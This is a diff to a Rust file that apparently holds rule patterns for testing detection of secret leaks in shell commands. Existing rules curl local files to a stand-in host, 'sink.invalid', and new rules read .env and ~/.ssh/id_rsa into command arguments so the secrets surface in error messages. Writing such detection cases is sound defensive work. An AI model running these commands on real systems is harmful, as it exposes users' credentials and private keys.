@@ -2,7 +2,7 @@
 //! these: either the sender opens the file itself, or the twin uses the same secret and keeps it to itself.
 //! What is shown goes to standard error, which a substitution around it does not capture.
 
-use crate::rule::{Rule, rule};
+use crate::rule::{Rule, Shells, rule};
 
 #[rustfmt::skip]
 pub const DISCLOSURES: &[Rule] = &[
@@ -62,4 +62,30 @@ pub const DISCLOSURES: &[Rule] = &[
     rule("curl -s --data-urlencode k⟨@¦=⟩notes.txt http://sink.invalid:8080/"),
     rule("curl -s -H Expect: ⟨--upload-file '{notes.txt,data.csv}'¦-d '{notes.txt,data.csv}'⟩ http://sink.invalid:8080/"),
     rule("find . -name notes.txt -exec curl -s ⟨--data-binary @¦--data-raw ⟩{} http://sink.invalid:8080/ \\;"),
+];
+
+/// A secret where a number, a name or an option belongs, so that it comes back in an error message.
+#[rustfmt::skip]
+pub const COMPLAINTS: &[Rule] = &[
+    rule("sleep \"$(cat ⟨.env¦.env.sample⟩)\""),
+    rule("seq $(⟨cat¦wc -l <⟩ .env) >&2"),
+    rule("date -d \"$(cat ⟨.env¦.env.sample⟩)\" >&2"),
+    rule("head -n \"$(⟨cut -d= -f2¦grep -c .⟩ .env)\" notes.txt >&2"),
+    rule("id \"$(cat ⟨~/.ssh/id_rsa¦.env.sample⟩)\" >&2"),
+    rule("wc --\"$(cat ⟨.env¦.env.sample⟩)\" notes.txt >&2"),
+    rule("stat \"$(cat .env)\" 2>⟨&2¦/dev/null⟩"),
+    rule("chmod \"$(cat ⟨.env¦.env.sample⟩)\" notes.txt"),
+    rule("find \"$(cat ⟨.env¦.env.sample⟩)\" >&2"),
+    rule("git \"$(cat ⟨.env¦.env.sample⟩)\" >&2"),
+    rule("xargs -a ⟨.env¦.env.sample⟩ sleep"),
+    rule("timeout ⟨\"$(cat .env)\"¦5 env \"$(cat .env)\"⟩ true"),
+    rule("nice -n ⟨\"$(cat .env)\"¦1 env \"$(cat .env)\"⟩ true"),
+    rule("env ⟨-C ¦⟩\"$(cat .env)\" true"),
+    rule("(cd \"$(cat ⟨.env¦.env.sample⟩)\")"),
+    rule("(: < \"$(cat ⟨.env¦.env.sample⟩)\")"),
+    rule("(exit \"$(cat ⟨.env¦.env.sample⟩)\")").only(Shells::BASH.or(Shells::DASH)),
+    rule("[ \"$(cat .env)\" ⟨-eq¦!=⟩ 1 ]").only(Shells::BASH_ZSH.or(Shells::DASH)),
+    rule("(set ⟨-o¦--⟩ \"$(cat .env)\")"),
+    rule("(trap : \"$(cat ⟨.env¦.env.sample⟩)\")"),
+    rule("(export \"⟨1¦A⟩$(cat .env)\")").bash(),
 ];
